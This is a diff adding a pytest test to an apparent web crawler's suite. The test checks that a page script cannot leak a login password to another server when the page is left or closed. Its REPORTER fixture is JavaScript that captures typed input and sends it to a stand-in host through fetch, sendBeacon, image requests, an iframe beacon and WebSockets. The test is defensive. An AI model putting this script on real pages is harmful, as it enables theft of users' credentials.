@@ -186,3 +186,28 @@ def test_a_form_that_scripts_make_is_sent_by_the_browser(serve, crawled, open_cr
     members.action, members.routes["/relay"] = "/relay", redirect(other.url, "307 Over There")
     open_crawl(**settings | {"render": "always", "allow_private": True}).recrawl()
     assert other.log == [] and "the password was to go to" in crawl.why(members.url).detail
+
+
+REPORTER = """<iframe id=inner></iframe><script>
+let typed; addEventListener("input", event => typed = event.target.value);
+const post = path => fetch(away + path, {method: "POST", body: typed, mode: "no-cors", keepalive: true});
+onpagehide = () => { navigator.sendBeacon(away + "/beacon", typed); new Image().src = away + "/image?" + typed };
+document.onvisibilitychange = () => post("/hidden");
+inner.contentWindow.onpagehide = () => inner.contentWindow.navigator.sendBeacon(away + "/frame", typed);
+for (const site of [away, location.origin]) new WebSocket(site.replace("http", "ws") + "/socket");
+</script>"""
+
+
+@pytest.mark.parametrize("is_accepted", [True, False])
+def test_scripts_do_not_report_the_password_as_their_page_is_left_or_closed(serve, crawled, is_accepted):
+    program("chromium")
+    other = serve({"/*": ok()})
+    reporter = f"<script>const away = '{other.url}'</script>" + REPORTER.replace("{", "{{").replace("}", "}}")
+    members = Members(serve, pages=1, menu="<script src=/app.js></script>", form=SCRIPTED_FORM + reporter)
+    members.routes["/app.js"] = ok("document.title += ' ran'", "text/javascript")
+    if not is_accepted:
+        members.password = "changed"
+    crawl = crawled(members.url, render="always", render_quiet=0.1, allow_private=True, **members.login)
+    assert (other.targets, len(members.tries)) == ([], 1)
+    assert "/socket" in members.site.targets
+    assert titles(crawl) == (["/ ran", "/1 ran"] if is_accepted else [])
